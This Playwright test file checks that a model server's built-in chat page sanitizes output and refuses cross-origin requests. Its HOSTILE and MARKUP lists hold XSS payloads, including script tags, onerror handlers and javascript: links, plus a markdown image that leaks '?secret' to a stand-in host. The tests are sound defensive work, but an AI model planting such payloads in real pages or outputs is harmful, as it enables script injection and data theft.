"""The built-in page in Chromium."""

import base64
import os
import random
import re
import shutil
from collections.abc import Iterator
from pathlib import Path

import pytest
from PIL import Image
from playwright.sync_api import Browser, Page, expect, sync_playwright
from support.pictures import picture, saved, showing
from support.random_vision import QWEN
from support.scripted_model import ScriptedModel
from support.server import REAL_MODEL, Server, wait_until
from support.surface import SAMPLES

CHROMIUM = shutil.which("chromium")
MARKUP = ["<img src=x ", "onerror=document.title='owned'>", "<b>bold</b> &amp; ", b"\xe2", b"\x82", b"\xac"]
ENDLESS = {"prompt": "go", "max_tokens": 8000, "ignore_eos": True}

pytestmark = pytest.mark.skipif(not CHROMIUM, reason="needs chromium")
expect.set_options(timeout=60_000)


@pytest.fixture(scope="module")
def browser() -> Iterator[Browser]:
    # One made-up site leads to this machine, as after DNS rebinding. No other name leads anywhere.
    names = "--host-resolver-rules=MAP elsewhere.example 127.0.0.1, MAP * ~NOTFOUND, EXCLUDE 127.0.0.1"
    with sync_playwright() as playwright:
        yield playwright.chromium.launch(executable_path=CHROMIUM, args=[names, "--no-proxy-server"])


@pytest.fixture
def page(browser: Browser) -> Iterator[Page]:
    with browser.new_context() as context:
        page = context.new_page()
        crashes = []
        page.on("pageerror", lambda error: crashes.append(error))
        yield page
        assert not crashes


@pytest.fixture(scope="module")
def real() -> Iterator[Server]:
    with Server(REAL_MODEL, "--threads", 1, "--max-num-seqs", 2, "--cache-ram", "64MiB") as server:
        yield server


def add_fields(page: Page, **fields: object) -> list[dict]:
    """Adds `fields` to the page's chat requests. The list fills with the requests as the page made them."""
    bodies = []

    def amend(route) -> None:
        bodies.append(route.request.post_data_json)
        route.continue_(post_data=bodies[-1] | fields)

    page.route("**/v1/chat/completions", amend)
    return bodies


def say(page: Page, text: str) -> None:
    page.get_by_label("Message").fill(text)
    page.keyboard.press("Enter")


def last_reply(page: Page, part: str = ".text"):
    return page.locator("article.assistant").last.locator(part)


def test_a_chat_remembers_and_the_page_asks_nobody_else(page: Page, real: Server):
    urls, complaints = [], []
    page.on("request", lambda request: urls.append(request.url))
    page.on("console", lambda message: complaints.append(message.text))
    bodies = add_fields(page, temperature=0, max_tokens=16)
    page.goto(real.url)
    expect(page.locator("#model")).to_have_text(REAL_MODEL)
    for question, answer in [("What is the capital of France?", "Paris"), ("And of Italy?", "Rome")]:
        say(page, question)
        expect(last_reply(page)).to_contain_text(answer)
        expect(last_reply(page, "footer")).to_contain_text("tokens in")
    expect(last_reply(page, "footer")).to_contain_text("(32 cached)")

    page.get_by_text("New chat").click()
    say(page, "Hello")
    expect(last_reply(page, "footer")).to_contain_text("tokens in")
    assert [len(body["messages"]) for body in bodies] == [1, 3, 1]
    assert [url for url in urls if not url.startswith(real.url)] == complaints == []


def test_stop_ends_the_request(page: Page, real: Server):
    add_fields(page, ignore_eos=True)
    page.goto(real.url)
    say(page, "Talk.")
    expect(last_reply(page)).not_to_be_empty()
    page.get_by_role("button", name="Stop").click()
    expect(last_reply(page, "footer")).to_have_text("Stopped")
    wait_until(lambda: real.metric("vllm:num_requests_running") == 0)


def test_a_long_fast_reply_arrives_whole_and_stays_in_view(page: Page):
    with Server(SAMPLES / "model.gguf", "--threads", 1) as server:
        add_fields(page, max_tokens=5000, ignore_eos=True, temperature=1)
        page.goto(server.url)
        say(page, "Talk.")
        expect(last_reply(page, "footer")).to_contain_text("5,000 out")
        expect(last_reply(page, "footer")).to_be_in_viewport()


def test_the_plots_follow_the_load(page: Page, real: Server):
    page.goto(real.url)
    expect(page.locator("#requests li")).to_have_text(["Running 0", "Waiting 0"])
    with real.send("/v1/completions", **ENDLESS, n=3):
        expect(page.locator("#requests li")).to_have_text(["Running 2", "Waiting 1"])
        expect(page.locator("#output li")).to_have_text(re.compile("Generated [1-9]"))
        tiers = [re.compile("Pool [1-9].* of "), re.compile("RAM .* of 6.* MiB"), "Disk off"]
        expect(page.locator("#cache li")).to_have_text(tiers)
        # From the bottom edge to the top one.
        expect(page.locator("#requests polyline").first).to_have_attribute("points", re.compile(r",1 .*1,0$"))
    expect(page.locator("#requests li")).to_have_text(["Running 0", "Waiting 0"])


def test_the_picker_chooses_among_several_models(page: Page):
    models = [str(SAMPLES / name) for name in ("model.gguf", "hybrid.gguf")]
    with Server(*models, "--threads", 1, "--chat-template", "{{ messages[-1].content }}") as server:
        bodies = add_fields(page, max_tokens=2)
        page.goto(server.url)
        expect(page.locator("#picker option")).to_have_text(models)
        page.locator("#picker").select_option(models[1])
        say(page, "Hello")
        expect(last_reply(page, "footer")).to_contain_text("tokens")
        assert [body["model"] for body in bodies] == models[1:]


def test_markup_from_the_model_the_user_and_the_name_stays_text(page: Page, tmp_path: Path):
    script = ["<i>hm</i>", "</think>", *MARKUP]
    model = ScriptedModel(tmp_path / "model.gguf", {"x": script}, "{{ messages[0].content }}<think>")
    text = "".join(MARKUP[:3])
    with Server(model.path, "--served-model-name", text + '"} 7\n') as server:
        add_fields(page, **model.cue("x"))
        page.goto(server.url)
        say(page, text)
        expect(last_reply(page)).to_have_text(text.replace("&amp;", "&") + "€")
        expect(last_reply(page, ".thinking")).to_have_text("<i>hm</i>")
        expect(page.locator("article.user .text")).to_have_text(text)
        expect(page.locator("#model")).to_contain_text(text)
        expect(page.locator("#requests li")).to_have_text(["Running 0", "Waiting 0"])
    assert (page.title(), page.locator("img, b, i").count()) == ("Stoker", 0)


MARKDOWN = """## Plan

Use **bold**, `vector<int>` &copy; \\(a_1 * b_2 * c\\) and [a link](https://elsewhere.example/a?b=1&c=2).

3. third
4. fourth
   - [x] done

| Name | Size |
| --- | ---: |
| a<br>b | 12 |

```cpp
if (a < b && c) return "</pre>&amp;";
```
"""
HOSTILE = [
    "<script>document.title='owned'</script>",
    "<code><img src=x onerror=document.title='owned'></code>",
    "<svg><style><a id='</style><img src=x>'>",
    "<form id=composer><input name=value></form><meta http-equiv=refresh content=0>",
    "[a](javascript:document.title='owned') [b](jav&#x61;script:x) [c](data:text/html,x) [d](/metrics)",
    "<javascript:document.title='owned'>",
    '![pixel](http://elsewhere.example/?secret) [e](http://elsewhere.example/"onclick="x)',
    '```"><img/src=x>\ncode\n```',
    "$$<img src=x>$$",
]


@pytest.fixture(scope="module")
def reciter(tmp_path_factory) -> Iterator[tuple[Server, ScriptedModel]]:
    scripts = {
        "markdown": ["Let me see.", "</think>", MARKDOWN[:-25], MARKDOWN[-25:]],
        "hostile": ["Hm.", "</think>\n", *(f"{text}\n\n" for text in HOSTILE)],
        "deep": ["Oh.", "</think>\n\n", *(">" * size for size in range(100, 300))],
    }
    path = tmp_path_factory.mktemp("reciter") / "model.gguf"
    model = ScriptedModel(path, scripts, "{{ messages[-1].content }}<think>")
    with Server(model.path, "--threads", 1) as server:
        yield server, model


def open_reciting(page: Page, reciter: tuple[Server, ScriptedModel], script: str) -> list[dict]:
    server, model = reciter
    bodies = add_fields(page, **model.cue(script))
    page.goto(server.url)
    return bodies


def ask(page: Page, text: str) -> None:
    say(page, text)
    expect(last_reply(page, "footer")).to_contain_text("tokens in")


@pytest.mark.parametrize("is_secure", ["true", "false"])
def test_markdown_is_rendered_and_copied_as_it_was_written(page: Page, reciter, is_secure: str):
    page.add_init_script(f"Object.defineProperty(window, 'isSecureContext', {{ value: {is_secure} }})")
    page.context.grant_permissions(["clipboard-read", "clipboard-write"])
    open_reciting(page, reciter, "markdown")
    ask(page, "Go")
    reply = last_reply(page)
    code = 'if (a < b && c) return "</pre>&amp;";\n'
    expect(reply.locator("h2, strong")).to_have_text(["Plan", "bold"])
    expect(reply.locator("p")).to_have_text(r"Use bold, vector<int> © \(a_1 * b_2 * c\) and a link.")
    expect(reply.locator("a")).to_have_attribute("href", "https://elsewhere.example/a?b=1&c=2")
    expect(reply.locator("ol[start='3'] ul")).to_have_text("☑ done")
    expect(reply.locator("td[align=right]")).to_have_text("12")
    expect(last_reply(page, ".thinking")).to_be_hidden()
    last_reply(page, "summary").click()
    expect(last_reply(page, ".thinking")).to_be_visible()
    for button, text in [(".code button", code), (".copy", MARKDOWN)]:
        last_reply(page, button).click()
        wait_until(lambda text=text: page.evaluate("navigator.clipboard.readText()") == text)


def test_hostile_markdown_runs_and_loads_nothing(page: Page, reciter):
    urls, complaints = [], []
    page.on("request", lambda request: urls.append(request.url))
    page.on("console", lambda message: complaints.append(message.text))
    open_reciting(page, reciter, "hostile")
    ask(page, "Go")
    for text in HOSTILE[:4]:
        expect(last_reply(page)).to_contain_text(text)
    nodes = last_reply(page, ".text *")
    tags = nodes.evaluate_all("all => all.map(node => node.localName)")
    attributes = nodes.evaluate_all("all => all.flatMap(node => node.getAttributeNames())")
    assert set(tags) == {"p", "a", "div", "menu", "span", "button", "pre", "code"}
    assert set(attributes) == {"href", "target", "rel", "title", "class"}
    hosts = last_reply(page, "a[href]").evaluate_all("all => all.map(link => link.host)")
    assert hosts == ["elsewhere.example"] * 2
    assert [url for url in urls if not url.startswith(page.url)] == complaints == []
    assert page.title() == "Stoker"


def test_text_too_deep_for_the_parser_stays_plain(page: Page, reciter):
    open_reciting(page, reciter, "deep")
    ask(page, "Go")
    assert last_reply(page).text_content() == ">" * sum(range(100, 300))


def test_retry_and_edit_replace_turns_but_lose_none_when_they_fail(page: Page, reciter):
    bodies = open_reciting(page, reciter, "markdown")
    questions = page.locator("article.user .text")
    ask(page, "One")
    ask(page, "Two")
    page.get_by_role("button", name="Retry").click()
    expect(last_reply(page, "footer")).to_contain_text("tokens in")
    assert bodies[2] == bodies[1]

    page.route("**/v1/chat/completions", lambda route: route.fulfill(status=503), times=1)
    page.get_by_role("button", name="Edit").first.click()
    page.get_by_label("Edited text").first.fill("Three")
    page.keyboard.press("Enter")
    expect(last_reply(page, "footer")).to_contain_text("503")
    expect(questions).to_have_text(["One", "Two", "Three"])
    expect(questions.first).to_be_visible()
    page.get_by_role("button", name="Retry").click()
    expect(last_reply(page, "footer")).to_contain_text("tokens in")
    expect(questions).to_have_text(["Three"])
    assert bodies[-1]["messages"] == [{"role": "user", "content": "Three"}]


def test_a_reload_keeps_the_conversation_the_draft_and_the_settings(page: Page, reciter):
    bodies = open_reciting(page, reciter, "markdown")
    ask(page, "One")
    assert set(bodies[0]) == {"messages", "stream", "stream_options"}
    page.get_by_text("Settings").click()
    for label, value in [("System prompt", "Be brief."), ("Temperature", "0"), ("Top-p", "7")]:
        page.get_by_label(label).fill(value)
    say(page, "Two")
    expect(page.get_by_label("Top-p")).to_be_focused()
    page.get_by_label("Top-p").fill("0.5")

    page.reload()
    expect(last_reply(page, "h2")).to_have_text("Plan")
    expect(page.get_by_label("Message")).to_have_value("Two")
    ask(page, "Two")
    assert [message["content"] for message in bodies[1]["messages"]] == ["Be brief.", "One", MARKDOWN, "Two"]
    assert (bodies[1]["temperature"], bodies[1]["top_p"]) == (0, 0.5)
    page.get_by_text("New chat").click()
    page.reload()
    expect(page.locator("article")).to_have_count(0)


def test_the_policy_stops_what_a_bug_in_the_page_would_let_through(page: Page, real: Server):
    page.goto(real.url)
    with pytest.raises(Exception, match="TrustedHTML"):
        page.evaluate("document.body.innerHTML = '<b>x</b>'")
    with page.expect_console_message(lambda message: "connect-src" in message.text):
        page.evaluate(f"fetch('http://elsewhere.example:{real.port}/health').catch(() => null)")


def test_the_page_asks_for_the_key_and_keeps_it_over_a_reload(page: Page):
    with Server(REAL_MODEL, "--api-key", "sésame") as server:
        add_fields(page, max_tokens=2)
        page.goto(server.url)
        expect(page.get_by_role("status")).to_have_text("Needs a key")
        say(page, "Hello")
        expect(last_reply(page, "footer")).to_contain_text("API key is missing")
        expect(page.get_by_label("Message")).to_have_value("Hello")
        for key, status in [("barley", "Wrong key"), ("sésame", "Ready")]:
            page.get_by_label("API key").fill(key)
            page.keyboard.press("Enter")
            expect(page.get_by_role("status")).to_have_text(status)
        page.reload()
        say(page, "Hello")
        expect(last_reply(page, "footer")).to_contain_text("2 out")
    expect(page.get_by_role("status")).to_have_text("No connection")


def test_the_page_is_there_while_the_model_loads(page: Page, tmp_path: Path):
    os.mkfifo(template := tmp_path / "template.jinja")
    with Server(REAL_MODEL, "--chat-template", template, wait=False) as server:
        page.goto(server.url)
        expect(page.get_by_role("status")).to_have_text("The model is loading.")
        template.write_text("{{ messages[0].content }}")
        expect(page.get_by_role("status")).to_have_text("Ready")


def test_a_page_from_elsewhere_gets_no_work_done(page: Page, real: Server):
    site = f"http://elsewhere.example:{real.port}"
    page.goto(f"{site}/health")  # Any document of that origin stands in for a stranger's page.
    post = """url => fetch(url, {method: 'POST', mode: 'no-cors', body: '{"prompt": "a"}'})
                     .then(response => response.status, () => 0)"""
    before = real.metric("vllm:prompt_tokens_total")
    page.evaluate(post, f"{real.url}/v1/completions")
    assert page.evaluate(post, f"{site}/v1/completions") == 403
    assert page.evaluate("fetch('/v1/models').then(response => response.status)") == 403
    assert real.metric("vllm:prompt_tokens_total") == before


PASTE = """async (box, base64) => {
  const bytes = Uint8Array.from(atob(base64), (character) => character.charCodeAt(0));
  const clipboardData = new DataTransfer();
  clipboardData.items.add(new File([bytes], "image.png", { type: "image/png" }));
  box.dispatchEvent(new ClipboardEvent("paste", { clipboardData, cancelable: true }));
}"""


def encoded(image: Image.Image) -> str:
    return base64.b64encode(saved(image)).decode()


def test_a_pasted_image_goes_with_the_question_and_stays_in_the_history(page: Page, tmp_path: Path):
    images = [picture(64, 64, seed) for seed in range(2)]
    with Server(QWEN.write_folder(tmp_path)) as server:
        bodies = add_fields(page, max_tokens=2)
        page.goto(server.url)
        for count, image in enumerate(images, start=1):
            page.get_by_label("Message").evaluate(PASTE, encoded(image))
            expect(page.locator("#pasted img")).to_have_count(count)
        page.get_by_role("button", name="Remove this image").first.click()
        say(page, "What is it?")
        expect(last_reply(page, "footer")).to_contain_text("tokens in")
        expect(page.locator("#pasted img")).to_have_count(0)
        page.reload()
        expect(page.get_by_alt_text("Your image")).to_have_js_property("naturalWidth", 64)
        say(page, "And now?")
        wait_until(lambda: page.wait_for_timeout(10) or len(bodies) == 2)
        assert [body["messages"][:1] for body in bodies] == [showing(images[1], "What is it?")] * 2


def test_an_image_too_large_for_the_browsers_storage_costs_no_text(page: Page, tmp_path: Path):
    with Server(QWEN.write_folder(tmp_path)) as server:
        add_fields(page, max_tokens=2)
        page.goto(server.url)
        page.get_by_label("Message").evaluate(PASTE, encoded(picture(64, 64, 0)))
        expect(page.locator("#pasted img")).to_have_count(1)
        page.reload()
        expect(page.locator("#pasted img")).to_have_count(1)

        noise = Image.frombytes("RGB", (1200, 1200), random.Random(0).randbytes(3 * 1200 * 1200))
        page.get_by_label("Message").evaluate(PASTE, encoded(noise))
        expect(page.locator("#pasted img")).to_have_count(2)
        say(page, "What is it?")
        expect(last_reply(page, "footer")).to_contain_text("tokens in")
        expect(page.locator("#unsaved")).to_be_visible()
        page.reload()
        expect(page.get_by_text("What is it?")).to_be_visible()
